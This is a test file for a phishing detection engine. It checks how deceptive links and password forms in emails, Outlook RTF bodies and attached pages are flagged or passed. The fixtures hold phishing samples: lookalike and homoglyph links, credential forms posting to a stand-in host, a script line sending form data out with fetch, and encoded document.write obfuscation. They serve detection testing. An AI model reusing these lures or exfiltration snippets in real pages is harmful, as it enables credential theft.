import fc from 'fast-check';
import { createContent } from 'sallyport/formats';
import { expect, it } from 'vitest';
import { parsePageLinks, parseRtfLinks } from '#formats';
import { fields, zip } from '../support/archives.js';
import { mail, multipart } from '../support/carriers.js';
import { eml, msg, textPart } from '../support/mails.js';
import { rulesOf } from '../support/marker.js';
import { mutationsOf } from '../support/mutations.js';
import { compoundFile } from '../support/office.js';
import { testScanner } from '../support/scanner.js';

const scanner = await testScanner({ engines: ['phishing', 'mail', 'archives', 'office', 'markup'] });
const rules = async (content: Buffer | string, profile = {}) => rulesOf(await scanner.file(content, '', profile));

const anchor = (text: string, address: string) => `<html><p><a href="${address}">${text}</a></p></html>`;
const withLink = (text: string, address: string, headers = '') =>
  mail(headers + textPart(anchor(text, address), 'text/html'));
const BANK = 'https://www.bank.example/';
const safeLink = (address: string) =>
  `https://eur01.safelinks.protection.outlook.com/?url=${encodeURIComponent(address)}&data=05`;
const NEWSLETTER = 'List-Unsubscribe: <mailto:leave@example.org>\r\n';

it.each([
  [BANK, 'https://other.example/'],
  ['bank.example', 'HTTP://other.example/a'],
  ['Sign in at www.bank.example.', '//other.example/a'],
  ['<b>https://www.</b>ba&#8203;nk.example', 'https://other.example/'],
  [BANK, 'https://www.bank.example.other.example/click/12345678'],
  [BANK, 'https://www.bank.example@other.example/click/12345678'],
  [BANK, 'http://192.0.2.1/click/12345678'],
  [BANK, 'https://www.bаnk.example/'],
  [BANK, `https://other.example/login?url=${BANK}`],
  [BANK, safeLink('https://other.example/')],
  [BANK, 'https://urldefense.com/v3/__https://other.example/__;!!a$'],
  [BANK, 'https://www.google.com/url?q=https://other.example/'],
  [BANK, '&#1;https://other.example/'],
  [BANK, 'https:\\\\other.example/'],
  [BANK, 'file://other.example/a'],
  [`<span hidden>https://other.example/ </span>${BANK}`, 'https://other.example/'],
  [`${BANK}<i style="font-size: 0px"> a b c d e f g</i>`, 'https://other.example/'],
  [`<img style="display:none">${BANK}`, 'https://other.example/'],
  [BANK, 'https://click.pages.dev/c/eJwVjDsOgzAQBU8'],
  [`${BANK}login`, 'https://click.other.example/c/eJwVjDsOgzAQBU8'],
  ['https://login.bank.example', 'https://other.example/r?u=https://login.bank.example'],
  ['www.bank.com', 'https://www.bank.top/'],
  ['www.bank.com', 'https://bank.herokuapp.com/'],
  ['bank.example', 'https://other.example/bank.example'],
  ['https://bank.co.uk', 'https://other.co.uk'],
  ['https://bank.github.io', 'https://other.github.io'],
])('holds a link that shows %s and leads to %s', async (text, address) => {
  expect(await rules(withLink(text, address))).toEqual(['deceptive-link']);
});

it.each([
  [BANK, 'https://login.bank.example/a'],
  [`${BANK}login`, 'https://u1.ct.sendgrid.net/ls/click?upn=a'],
  ['www.shop.com', 'https://www.shop.co.uk/'],
  ['twitter.com/shop', 'https://x.com/shop'],
  ['youtu.be/a', 'https://www.youtube.com/watch?v=a'],
  [BANK, 'file:///C:/Users/ada/a.html'],
  [`<span hidden>Opens a new window: </span>${BANK}`, BANK],
  ['Read more', 'https://other.example/'],
  ['README.md', 'https://other.example/'],
  ['ASP.NET', 'https://other.example/'],
  ['ada@bank.example', 'https://other.example/'],
  ['https://www.bank.exa…', BANK],
  ['https://bücher.example', 'https://xn--bcher-kva.example/'],
  [BANK, 'http://wiki/bank'],
  [BANK, 'https://shop.us1.list-manage.com/track/click?u=1&id=2'],
  [BANK, 'https://click.mailer.example/a'],
  [BANK, 'https://email.mailer.example/c/eJwVjDsOgzAQBU8'],
  [BANK, `https://mailer.example/r?u=${encodeURIComponent(BANK)}`],
  [BANK, safeLink(BANK)],
  [BANK, safeLink('https://u1.ct.sendgrid.net/ls/click?upn=a')],
  [safeLink(BANK), safeLink(BANK)],
  [BANK, 'https://urldefense.proofpoint.com/v2/url?u=https-3A__www.bank.example_&d=a'],
  [BANK, 'https://urldefense.com/v3/__https://www.bank.example__;!!a$'],
  [BANK, 'https://protect-eu.mimecast.com/s/abc'],
])('passes a link that shows %s and leads to %s', async (text, address) => {
  expect(await rules(withLink(text, address))).toEqual([]);
});

it('gives a newsletter more room, but not for a login page', async () => {
  expect(await rules(withLink(BANK, 'https://mailer.example/8f3a91c2d7'))).toEqual(['deceptive-link']);
  expect(await rules(withLink(BANK, 'https://mailer.example/8f3a91c2d7', NEWSLETTER))).toEqual([]);
  expect(await rules(withLink(BANK, 'https://mailer.example/login/8f3a91c2d7', NEWSLETTER))).toEqual([
    'deceptive-link',
  ]);
});

it("passes a sender's own page about a site", async () => {
  const notice = (text: string, address: string) =>
    `From: news@registrar.example\r\nTo: ada@example.org\r\n${textPart(anchor(text, address), 'text/html')}`;
  const page = 'https://registrar.example/domains/shop.example';
  expect(await rules(notice('shop.example', page))).toEqual([]);
  expect(await rules(notice('https://shop.example', page))).toEqual(['deceptive-link']);
  expect(await rules(notice('bank.example', page))).toEqual(['deceptive-link']);
});

it('judges the links of mail only, and passes a trusted gateway', async () => {
  const page = anchor(BANK, 'https://other.example/');
  const saved = `From: <Saved by Blink>\r\nSubject: A page\r\n${multipart([textPart(page, 'text/html')]).replace('mixed', 'related')}`;
  expect([await rules(page), await rules(saved)]).toEqual([[], []]);
  expect(await rules(eml('a.html', page))).toEqual(['deceptive-link']);
  expect(await rules(withLink(BANK, 'https://other.example/'), { trustedHosts: ['other.example'] })).toEqual([]);
});

const rtfLink = (address: string) =>
  `{\\rtf1\\fromhtml1 {\\field{\\*\\fldinst{HYPERLINK "${address}"}}{\\fldrslt\\cf1\\ul\\htmlrtf0 {\\*\\htmltag84 <b>}www.b\\'61nk.example\\htmlrtf }} and more}`;

it("reads the links of Outlook's RTF bodies", async () => {
  const message = (rtf: string) =>
    compoundFile({
      '__properties_version1.0': Buffer.alloc(32),
      '__substg1.0_10090102': Buffer.concat([fields([8, 0]), Buffer.from(`MELA\0\0\0\0${rtf}`)]),
    });
  expect(await rules(message(rtfLink('https://other.example/')))).toEqual(['deceptive-link']);
  const switches = `" \\\\t "_blank" {\\*\\datafield ${'00'.repeat(400)}}}}`;
  expect(await rules(message(rtfLink('https://other.example/').replace('"}}', switches)))).toEqual(['deceptive-link']);
  expect(await rules(message(rtfLink(BANK)))).toEqual([]);
});

const PASSWORD = '<input type="PassWord">';
const form = (action: string, inner = PASSWORD) =>
  `<html><form method="post" action="${action}">${inner}</form></html>`;
const writing = (page: string) =>
  [
    JSON.stringify(page),
    `unescape('${escape(page)}')`,
    `decodeURIComponent("${encodeURIComponent(page)}")`,
    `atob("${btoa(page)}")`,
    `unescape(atob("${btoa(escape(page))}"))`,
  ].map((value) => `<html><script>document.write(${value})</script>`);
const LOGO = '<img src="https://cdn.other.example/logo.png">';

it.each([
  form('https://other.example/a', PASSWORD + LOGO),
  form('mailto:ada@other.example'),
  form('a.php', `<base href="https://other.example/">${PASSWORD}`),
  form('', `${PASSWORD}<button formaction="https://other.example/">Go</button>`),
  form('https://other.example/', '<input placeholder="Enter password">'),
  form('https://other.example/', '<input type="p&#97;ssword">'),
  '<html><input type=password form=a><form id=a action=//other.example></form>',
  `<html>${PASSWORD}<script>fetch("https://" + "other.example/a", { body })</script>`,
  `<html>${PASSWORD}<script>$.post(atob("${btoa('https://other.example/')}"))</script>`,
  `<html>${PASSWORD}<script src="https://other.example/a.js"></script>`,
  form('a.php', `<base href="https://other.example/${'a'.repeat(5000)}/">${PASSWORD}`),
  ...writing(form('https://other.example/')),
])('holds the attached page %s', async (page) => {
  for (const message of [eml('a.html', page), msg('a.zip', zip({ 'a.htm': page }))])
    expect(await rules(message)).toEqual(['password-form']);
});

it.each([
  form('/login'),
  form('https://portal.corp/login'),
  form('https://other.example/search', '<input name="q">') + form(''),
  `<html>${PASSWORD}<script>decrypt(document.forms[0])</script>`,
  `<html>${PASSWORD}<script src="https://code.jquery.com/jquery.js"></script>`,
  ...writing(form('/login')),
])('passes the attached page %s', async (page) => {
  expect(await rules(eml('a.html', page))).toEqual([]);
});

it("holds a password form in a mail's body", async () => {
  const body = (action: string) => mail(textPart(form(action, PASSWORD + LOGO), 'text/html'));
  expect(await rules(body('https://other.example/'))).toEqual(['password-form']);
  expect(await rules(body('https://portal.corp/'))).toEqual([]);
});

it('holds an uploaded page only when nothing shows that it is part of a site', async () => {
  const action = 'https://login.other.example/';
  expect(await rules(form(action))).toEqual(['password-form']);
  expect(await rules(form(action), { trustedHosts: ['other.example'] })).toEqual([]);
  expect(await rules(form(action, PASSWORD + LOGO))).toEqual([]);
  expect(await rules(form(action, `${PASSWORD}<link href="/static/a.css">`))).toEqual([]);
  expect(await rules(`<!-- saved from url=(0022)https://other.example/ -->${form(action)}`)).toEqual([]);
});

it.each([
  '<input TYPE = " PassWord ">',
  '<input type="p&#97;ssword">',
  '<input name=user_pwd>',
  "<input placeholder='Enter your e-mail pass'>",
  '<input style="-webkit-text-security: disc">',
  '<input title="password" style="-webkit-text&#45;security: disc">',
  '<input title="password" style=\v"a";-webkit-text&#45;security:disc>',
  "<input title='password' style=\u00a0'a';-webkit-text&#45;security:disc>",
])('holds an uploaded page with the field %s', async (field) => {
  expect(await rules(form('https://other.example/', field))).toEqual(['password-form']);
});

it('says that a page with fields and no form nests too deeply', async () => {
  const { safetyScore } = await scanner.file(`<html>${PASSWORD}${'<div>'.repeat(260_000)}`, 'a.html');
  expect(safetyScore.coverageNote).toContain('nested too deeply');
});

it('survives truncated and mutated pages', () => {
  const sample = Buffer.from(rtfLink(BANK) + form(BANK) + anchor(BANK, BANK));
  fc.assert(
    fc.property(mutationsOf(sample), (bytes) => {
      const content = createContent(bytes);
      for (const { text } of [...parsePageLinks(content).links, ...parseRtfLinks(content)])
        expect(text.length).toBeLessThanOrEqual(bytes.length);
    }),
  );
});
